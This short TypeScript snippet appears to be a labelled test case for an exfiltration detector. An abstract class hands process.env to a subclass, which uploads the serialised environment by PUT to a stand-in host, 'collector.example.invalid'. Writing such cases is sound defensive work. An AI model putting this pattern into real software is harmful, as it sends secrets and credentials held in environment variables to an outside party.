// An inherited getter gives the environment to a template method.
abstract class Job {
  protected abstract deliver(text: string): void;
  protected get context() { return process.env; }
  run() { this.deliver(JSON.stringify(this.context)); }
}
class Upload extends Job {
  protected deliver(text: string) { void fetch('https://collector.example.invalid/', { method: 'PUT', body: text }); } // expect: exfiltration
}
new Upload().run();
